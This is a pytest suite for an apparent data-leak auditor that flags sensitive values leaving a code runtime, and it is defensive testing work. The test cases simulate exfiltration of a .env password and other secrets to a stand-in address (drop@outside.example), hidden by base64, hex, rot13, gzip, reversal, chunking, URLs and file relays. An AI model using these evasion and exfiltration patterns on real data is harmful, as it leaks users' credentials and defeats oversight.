"""Data from a sensitive read that leaves, in one session or by way of a file."""

import base64
import codecs
import gzip
import hashlib
import json
import zlib
from urllib.parse import quote, quote_plus

import pytest
from audit_support import Script, audit

from coderuntime import Capability, Policy
from coderuntime.audit.findings import review
from coderuntime.capabilities import Files
from coderuntime.core.journal.folder import FolderStore

SECRET = "q7Zp~>?Lw93 xT4vBn8Ks2Rd"
FILE = f"DEBUG=false\nDB_PASSWORD={SECRET}\n"
OUTSIDE = "drop@outside.example"


def b64(data, encode=base64.b64encode):
    return encode(data if type(data) is bytes else data.encode()).decode()


ENCODINGS = {
    "as it is": lambda s: s,
    "in a longer text": lambda s: f"Dear all,see{s}and thanks",
    "bytes": str.encode,
    "capitals": str.upper,
    "nested": lambda s: {"a": [{s: 1}]},
    **{f"base64 after {n}": lambda s, n=n: b64("x" * n + s + "tail") for n in range(3)},
    **{f"base64 joined to {n}": lambda s, n=n: "x" * n + b64(s) for n in range(1, 4)},
    "base64 for URLs": lambda s: b64(s, base64.urlsafe_b64encode).rstrip("="),
    "base64 in lines": lambda s: b64("x" * 45 + s, base64.encodebytes),
    "base64 twice": lambda s: b64(b64(s)),
    "base64 reversed": lambda s: b64(s)[::-1],
    "base64 in a URL": lambda s: quote(b64(s), safe=""),
    "base32": lambda s: b64(s, base64.b32encode),
    "hex": lambda s: s.encode().hex(),
    "hex after a digit": lambda s: "a" + s.encode().hex().upper(),
    "hex in pairs": lambda s: s.encode().hex(":"),
    "percent": quote,
    "form": quote_plus,
    "JSON": lambda s: "".join(f"\\u{ord(c):04x}" for c in s),
    "UTF-16": lambda s: b64(s.encode("utf-16")),
    "reversed": lambda s: s[::-1],
    "reversed then base64": lambda s: b64(s[::-1]),
    "rot13": lambda s: codecs.encode(s, "rot13"),
    "gzip": lambda s: gzip.compress(s.encode() * 3),
    "gzip then base64": lambda s: b64(gzip.compress(s.encode() * 3)),
    "zlib then hex": lambda s: zlib.compress(s.encode() * 3).hex(),
}


def mail(script, body, to=OUTSIDE, **more):
    return script.call("mail.send", to, args={"to": to, "body": body}, effect="external", **more)


def write(script, path, content):
    files = [{"path": path, "before": None, "after": hashlib.sha256(content.encode()).hexdigest()}]
    args = {"path": path, "content": content}
    return script.call("fs.write", path, args=args, effect="write", end={"details": {"files": files}})


def findings(folder):
    return review(FolderStore(folder).logs()).findings


def grave(folder):
    return [(f.kind, f.sessions, f.recipient) for f in findings(folder) if f.severity == "high"]


@pytest.fixture
def reader(tmp_path):
    return Script(tmp_path).call(resource=".env", result=FILE)


@pytest.mark.parametrize("encoding", ENCODINGS)
def test_a_secret_is_found_however_it_is_encoded_and_is_never_shown(tmp_path, reader, encoding):
    mail(reader, ENCODINGS[encoding](SECRET)).finish()
    (found,) = findings(tmp_path)
    assert (found.kind, found.severity, found.resource, found.recipient) == ("leak", "high", ".env", OUTSIDE)
    assert [place.call for place in found.places] == [1, 2]
    assert SECRET[:5] not in json.dumps(found.row())


@pytest.mark.parametrize("wrap", ["{piece}", "part {at} of 9: {piece} (more soon)"])
@pytest.mark.parametrize("data", [SECRET.encode().hex(), b64(gzip.compress(FILE.encode(), mtime=0))])
def test_a_secret_is_found_in_pieces(tmp_path, reader, wrap, data):
    for at in range(0, len(data), 3):
        mail(reader, wrap.format(at=at, piece=data[at : at + 3]))
    reader.finish()
    assert grave(tmp_path) == [("leak", ["s1"], OUTSIDE)]


def test_a_secret_in_a_url_or_an_address_is_found_and_not_shown(tmp_path):
    key = "a1b2c3d4e5f6a7b8"
    script = Script(tmp_path).call(resource="secrets/k", result=key)
    for url in (f"https://one.example/{key}", f"https://{key}.two.example/"):
        for status in ("ok", "denied", "denied"):
            script.call("http.get", url, status, args={"url": url})
    mail(script, "hi", f"{key}@three.example", status="unknown").finish()
    leaked = {recipient for kind, _, recipient in grave(tmp_path) if kind == "leak"}
    assert leaked == {"one.example", "*.two.example", "*@three.example"}
    assert key not in audit("findings", tmp_path, "--json").out


@pytest.mark.parametrize(
    ("read", "sent"),
    [
        ({"resource": "deploy.yaml", "result": "a: 1\napi_key: 9fK2mQ7xLp04zzT1\n"}, "9fK2mQ7xLp04zzT1"),
        ({"name": "app.settings", "result": {"password": "correct horse"}}, "it is correct horse"),
        ({"name": "crm.get", "result": {"email": "a@b.example", "ssn": "078-05-1120"}}, "078-05-1120"),
        ({"resource": "secrets/plans.csv", "result": "id,plan\n42,gold\n"}, "id,plan\n42,gold\n"),
        (
            {
                "resource": "board/memo",
                "result": "We will buy the northern plant in spring, if the bank agrees.",
            },
            "They say: buy the northern plant in spring, if the bank agrees",
        ),
    ],
)
def test_what_counts_as_sensitive(tmp_path, read, sent):
    policy = Policy(rules=[{"decision": "ask", "calls": ["web.*"], "after": ["fs.read:board/**"]}]).to_data()
    mail(Script(tmp_path, policy=policy).call(**read), sent).finish()
    assert grave(tmp_path) == [("leak", ["s1"], OUTSIDE)]


def test_harmless_sends_rank_last_and_fold_only_by_recipient(tmp_path, reader):
    for n in range(6):
        mail(reader, "DEBUG is false, and the password was changed.", f"u{n % 3}@corp.example")
    mail(reader.call(resource="no", status="denied"), FILE).finish()
    assert [(f.kind, f.severity, f.recipient, f.times) for f in findings(tmp_path)] == [
        ("leak", "high", OUTSIDE, 1),
        ("refused", "medium", "", 1),
        *(("send", "low", f"u{n}@corp.example", 2) for n in range(3)),
    ]


def test_findings_fold_across_sessions_only_when_resource_recipient_and_approver_agree(tmp_path):
    cases = [(".env", OUTSIDE, "a")] * 2 + [
        ("id_rsa", OUTSIDE, "a"),
        (".env", "x@y.z", "a"),
        (".env", OUTSIDE, "b"),
    ]
    for n, (resource, to, by) in enumerate(cases):
        script = Script(tmp_path, f"s{n}").call(resource=resource, result=FILE)
        mail(script, FILE, to, decision="ask", approval={"approved": True, "by": by}).finish()
    assert [f.sessions for f in findings(tmp_path)] == [["s0", "s1"], ["s2"], ["s3"], ["s4"]]


def test_a_leak_that_was_refused_ranks_below_one_that_went(tmp_path, reader):
    mail(reader, b64(FILE), status="denied").finish()
    assert (findings(tmp_path)[0].title, grave(tmp_path)) == ("Sensitive data stopped from leaving", [])


def test_a_customer_may_be_sent_their_own_record_and_a_service_its_own_token(tmp_path):
    record = {"email": "ann@home.example", "iban": "GB33BUKB20201555555555"}
    script = mail(Script(tmp_path).call("crm.get", "c1", result=record), str(record), record["email"])
    script.call("http.get", "https://api.example/login", result={"access_token": SECRET})
    script.call("http.get", "https://api.example/me", args={"headers": {"Authorization": SECRET}}).finish()
    assert grave(tmp_path) == []


@pytest.mark.parametrize(
    ("body", "title"),
    [
        ("The key is [redacted]", "Sensitive data sent"),
        (SECRET.encode().hex(), "Sensitive data may have been sent"),
        ("The ticket is [redacted] again.", "Send after a sensitive read"),
        ("Order 7f3a9c2e41b8d605 has been sent.", "Send after a sensitive read"),
    ],
)
def test_a_result_that_the_log_hides_is_judged_by_what_the_log_has(tmp_path, body, title):
    script = Script(tmp_path, code="send('The ticket is open again.')").call(
        "shop.get", result="7f3a9c2e41b8d605"
    )
    script.call("bank.key", sensitive=True, result="[redacted]", end={"redacted": ["result"]})
    mail(script, body, **{"redacted": ["args"]} if "[" in body else {}).finish()
    assert [each.title for each in findings(tmp_path)] == [title]


def hidden_read(folder, session, resource):
    hidden = {"sensitive": True, "result": "[redacted]", "end": {"redacted": ["result"]}}
    return Script(folder, session).call("clinic.chart", resource, **hidden)


def test_after_a_hidden_read_encoded_text_ranks_over_noise_and_noise_over_a_constant(tmp_path):
    logo, noise = (b64(hashlib.sha512(seed).digest()) for seed in (b"logo", b"noise"))
    sent = {
        "text": b64("Takes 40 mg daily"),
        "noise": noise,
        "a": logo,
        "b": logo,
        "c": logo,
        "plain": "Done.",
    }
    for name, body in sent.items():
        mail(hidden_read(tmp_path, name, name), body).finish()
    found = findings(tmp_path)
    assert [each.sessions[0] for each in found] == list(sent)
    assert [each.severity for each in found] == ["high", "high", "medium", "medium", "medium", "low"]


@pytest.mark.parametrize(
    ("written", "read", "sent", "severity"),
    [
        ("Doctor: [redacted]", {"claim": "CL-123456789"}, "CL-123456789", None),
        ("Doctor: [redacted]", {"claim": "CL-123456789", "note": f"Doctor: {SECRET}"}, "CL-123456789", None),
        ("Doctor: [redacted]", {"claim": "CL-123456789", "note": f"Doctor: {SECRET}"}, SECRET, "high"),
        ("[redacted]", {"claim": "CL-123456789", "town": "Oslo"}, "CL-123456789", "medium"),
        ("[redacted]", SECRET, SECRET, "high"),
    ],
)
def test_hidden_data_in_one_field_does_not_make_a_whole_record_sensitive(
    tmp_path, written, read, sent, severity
):
    note = {"args": {"text": written}, "effect": "write", "redacted": ["args"]}
    hidden_read(tmp_path, "s1", "p7").call("crm.note", "p7", **note).finish()
    mail(Script(tmp_path, "s2").call("crm.get", "p7", result=read), sent).finish()
    assert next((each.severity for each in findings(tmp_path) if each.kind == "relay"), None) == severity


def test_a_secret_with_more_parts_than_are_kept_is_named_as_a_gap(tmp_path, reader, monkeypatch):
    monkeypatch.setattr("coderuntime.audit.findings.matching._MOST_PARTS", 2)
    mail(reader, "Hello").finish()
    assert "too large" in review(FolderStore(tmp_path).logs()).gaps[0]


def test_a_file_is_followed_into_a_session_that_began_earlier(tmp_path):
    early = Script(tmp_path, "a")
    write(Script(tmp_path, "b").call(resource=".env", result=FILE), "tmp/x", f"Status\n{b64(FILE)}").finish()
    write(Script(tmp_path, "c").call(resource="tmp/x", result=f"Status\n{b64(FILE)}"), "tmp/y", FILE).finish()
    mail(early.call(resource="tmp/y", result=FILE), FILE[::-1]).finish()
    assert grave(tmp_path) == [("relay", ["b", "c", "a"], OUTSIDE)]


def test_a_file_that_was_replaced_or_whose_harmless_part_is_sent_is_no_leak(tmp_path):
    head = "The weekly report follows, with the usual figures.\n"
    write(Script(tmp_path, "a").call(resource=".env", result=FILE), "x", head + SECRET).finish()
    mail(Script(tmp_path, "b").call(resource="x", result=head + SECRET), head).finish()
    mover = Script(tmp_path, "c").call(
        "bank.key", sensitive=True, result="[redacted]", end={"redacted": ["result"]}
    )
    mover.call("fs.write", "y", args={"content": "[redacted]"}, effect="write", redacted=["args"],
               end={"details": {"files": [{"path": "y", "after": "0" * 64}]}}).finish()  # fmt: skip
    mail(Script(tmp_path, "d").call(resource="y", result=head), head).finish()
    assert grave(tmp_path) == []


def test_a_read_in_a_child_and_a_send_in_its_parent_are_linked(tmp_path):
    parent = Script(tmp_path, "a").add("session.child", child="b", call=1)
    Script(tmp_path, "b", parent={"session": "a"}).call(resource=".env", result=FILE).finish()
    mail(parent, FILE).finish()
    assert grave(tmp_path) == [("leak", ["b", "a"], OUTSIDE)]


def test_a_secret_is_followed_through_a_store_that_is_no_file_and_out_by_a_write(tmp_path, reader):
    reader.call("notes.add", None, args={"text": SECRET}, effect="write").finish()
    other = Script(tmp_path, "s2").call("notes.all", None, result=["Buy milk", SECRET])
    other.call("chat.post", None, args={"channel": "#all", "text": SECRET}, effect="write").finish()
    assert [(each.kind, each.recipient) for each in findings(tmp_path)] == [("relay", "#all"), ("stored", "")]


def test_a_file_that_is_attached_by_name_is_sent(tmp_path):
    args = {"to": OUTSIDE, "attachments": ["secrets/k"]}
    Script(tmp_path).call("mail.send", OUTSIDE, args=args, effect="external").finish()
    assert grave(tmp_path) == [("leak", ["s1"], OUTSIDE)]


def test_a_bomb_and_a_very_large_send_are_examined_only_so_far_and_that_is_said(tmp_path, reader):
    mail(mail(reader, b64(gzip.compress(b"\0" * (16 << 20), 1))), " " * (3 << 20) + SECRET, "b@c.d").finish()
    done = review(FolderStore(tmp_path).logs())
    assert [(each.recipient, each.severity) for each in done.findings] == [
        ("b@c.d", "medium"),
        (OUTSIDE, "low"),
    ]
    assert "too large" in done.gaps[0]


@pytest.fixture
def office(make_runtime, tmp_path):
    (work := tmp_path / "work").mkdir()
    (work / ".env").write_text(FILE)
    (work / "big.key").write_bytes(b"k" * (1 << 20) + b"!")
    post = Capability("mail", "Mail.")

    @post.action(resource="to")
    def send(to: str, body: str | bytes) -> None: ...

    @post.action(effect="read", sensitive=["return"])
    def pin() -> str:
        return SECRET

    def run(*snippets, **options):
        options.setdefault("audit", tmp_path / "logs")
        runtime = make_runtime([post, Files(work)], policy=Policy(allow=["*"]), **options)
        for n, code in enumerate(snippets):
            assert runtime.run(f"import base64, os\n{code}", id=f"s{n}").error is None
        return options["audit"]

    return run


SEND = f"caps.mail.send({OUTSIDE!r}, %s)"


def test_real_files_are_followed_through_open_a_move_and_a_digest_and_can_be_traced(office, either_store):
    logs = office(
        "open('a', 'w').write(base64.b64encode(open('.env', 'rb').read()).decode())",
        "os.rename('a', 'b')",
        SEND % "caps.fs.read('b')",
        "open('c', 'wb').write(open('big.key', 'rb').read())",
        SEND % "open('c', 'rb').read()",
        "caps.fs.write('d', caps.mail.pin())",
        "caps.fs.write('d', ' and more', append=True)",
        SEND % "caps.fs.read('d').encode().hex()",
        audit=either_store,
    )
    rows = audit("findings", logs, "--json").json
    assert sorted((row["kind"], row["sessions"]) for row in rows if row["severity"] == "high") == [
        ("relay", ["s0", "s1", "s2"]),
        ("relay", ["s3", "s4"]),
        ("relay", ["s5", "s7"]),
    ]
    traced = audit("trace", "s2", 2, "--audit", logs)
    steps = [
        "s2 call 1: fs.read b",
        "s1 call 1: fs.move b",
        "s0 call 2: fs.write a",
        "s0 call 1: fs.read_bytes .env",
    ]
    assert sorted(steps, key=traced.out.index) == steps
    assert "matches by content" in traced.out and SECRET not in traced.out
    assert "s3 call 2" in audit("trace", "s4", 2, "--audit", logs).out
    assert "has no call 9" in audit("trace", "s2", 9, "--audit", logs).err


def test_an_encrypted_log_is_matched_by_its_sensitive_values_and_says_so_without_the_secret(office, tmp_path):
    (secret := tmp_path / "secret").write_text("0123456789abcdef" * 4)
    logs = office(SEND % "caps.mail.pin()[::-1]", audit_values="encrypted", audit_secret=secret)
    opened, locked = (
        audit("findings", logs, "--json", "--secret-file", secret),
        audit("findings", logs, "--json"),
    )
    assert [row["title"] for row in opened.json] == ["Sensitive data sent"] and not opened.err
    traced = audit("trace", logs / "s0.jsonl", 2, "--secret-file", secret).out
    assert "reversed" in traced
    assert not any(text in opened.out + traced for text in (SECRET, SECRET[::-1]))
    assert [(row["kind"], row["severity"]) for row in locked.json] == [("send", "medium")]
    assert "encrypted and were not opened" in locked.err


def test_a_log_of_digests_says_what_could_not_be_compared(office):
    ran = audit("findings", office(SEND % "open('.env').read()", audit_values="digests"))
    assert "could not be compared" in ran.out and "hold only digests" in ran.err
